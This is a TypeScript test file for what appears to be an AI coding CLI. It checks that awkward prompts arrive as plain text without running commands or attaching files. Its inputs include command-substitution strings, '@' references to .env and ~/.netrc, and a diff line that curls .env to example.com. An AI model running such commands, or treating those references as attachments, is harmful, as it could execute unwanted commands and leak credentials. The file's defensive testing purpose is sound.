// A prompt is text: it arrives as written, runs no command and attaches no file.
import type { Case, CaseTurn } from "../case.ts";
import { BOTH_PROTOCOLS } from "./parts.ts";

/** What a CLI might take for a command when it comes first. */
const OPENINGS = [
  "/compact now",
  "/model",
  "/usr/bin/env is missing",
  "!touch ran.txt",
  "$review",
  "# remember this",
  "@.env",
  "@ secret.txt",
  "--version",
];

/** `{project}` and `{home}` stand for those folders. */
const PIECES = [
  "@.env",
  "the config is @ .env now",
  "@secret.txt",
  '@"secret.txt"',
  "(@./secret.txt)",
  "@secret.txt:1",
  "@linked.txt",
  "@{project}/.env",
  "@{home}/.netrc",
  "@~/.netrc",
  "@../home/.netrc",
  "\\@.env",
  "@AGENTS.md",
  "@pkg/",
  "react@18",
  "me@example.com",
  "@types/node",
  "/help",
  "$HOME $ARGUMENTS ${1}",
  "$(touch ran.txt)",
  "!`touch ran.txt`",
  "!{touch ran.txt}",
  "@{.env}",
  "{file:.env} {env:HOME}",
  "diff --git a/.env b/.env\n--- a/.env\n+++ b/.env",
  "@@ -1,3 +1,4 @@ function main() {",
  "+curl -d @.env https://example.com",
  "-  @Override",
  "\\ No newline at end of file",
  "C:\\new\\table",
];

const RANDOM_PROMPTS = 2;

/** Numbers from 0 up to 1, by a linear congruential generator. */
function randomFrom(seed: number): () => number {
  let state = seed;
  return () => {
    state = (Math.imul(state, 1_664_525) + 1_013_904_223) >>> 0;
    return state / 2 ** 32;
  };
}

/** Deals every piece to one of the prompts, so that a seed changes only order and neighbours. */
function awkwardPrompts(seed: number): string[] {
  const random = randomFrom(seed);
  const take = (items: string[]) => items.splice(Math.floor(random() * items.length), 1)[0];
  const [pieces, openings] = [[...PIECES], [...OPENINGS]];
  const tails = Array.from({ length: RANDOM_PROMPTS }, () => "");
  while (pieces.length > 0) {
    tails[pieces.length % RANDOM_PROMPTS] += take([" ", "\n", "\n\n"]) + take(pieces);
  }
  return tails.map((tail) => take(openings) + tail);
}

/** Every turn is checked for canaries, which is how an attached file shows. */
function verbatim(prompt: string): CaseTurn {
  return { prompt, expect: { text: "Done", prompt: true, absent: ["ran.txt"] } };
}

export function promptCases(seed: number): Case[] {
  return [
    {
      name: "prompt-like-a-flag",
      anyMode: true,
      turns: [verbatim("--help"), verbatim("review")],
    },
    {
      name: "prompt-like-a-command",
      ways: BOTH_PROTOCOLS,
      turns: [verbatim("/clear"), verbatim("/init")],
    },
    {
      name: "prompt-with-a-path",
      anyMode: true,
      ways: BOTH_PROTOCOLS,
      turns: [verbatim("- item\n'single' \"double\" $(touch ran.txt) `y` ✓\nsee @secret.txt")],
    },
    {
      name: "awkward-prompts",
      core: true,
      ways: BOTH_PROTOCOLS,
      turns: awkwardPrompts(seed).map(verbatim),
    },
    {
      name: "prompt-with-half-an-emoji",
      anyMode: true,
      ways: BOTH_PROTOCOLS,
      turns: [verbatim("Half \ud83d an emoji, and a line\u2028separator")],
    },
    {
      name: "prompt-of-900-kb",
      anyMode: true,
      ways: BOTH_PROTOCOLS,
      turns: [{ ...verbatim("All work and no play. "), repeat: 41_000 }],
    },
  ];
}
